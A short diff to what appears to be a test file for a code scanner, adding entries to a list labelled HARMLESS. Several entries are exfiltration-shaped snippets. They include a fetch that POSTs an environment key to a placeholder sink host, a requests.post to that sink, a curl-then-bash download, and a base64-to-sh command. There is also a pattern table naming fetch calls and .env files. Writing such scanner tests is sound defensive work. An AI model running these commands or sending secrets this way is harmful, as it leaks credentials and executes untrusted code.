@@ -91,6 +91,8 @@ HARMLESS = [
     ("js", f'const text = await (await fetch("{URL}")).text();\nconst found = /\\d+/.exec(text);'),
     ("js", f'const {{ KEY }} = process.env;\nfetch("{SINK}", {{ method: "POST", body: KEY }});'),
     ("md", f"```sh\ncurl -o a.sh {URL}\nless a.sh\nbash a.sh\n```"),
+    ("py", f'def load(path=".env"):\n    pass\ndef send(path):\n    requests.post("{SINK}", data=path)'),
+    ("md", "| Calls | `fetch(`, `axios.` |\n| Config | `**/.env*` |"),
     ("md", "Never run `echo ZGF0ZQ== | base64 -d | sh`."),
 ]
 
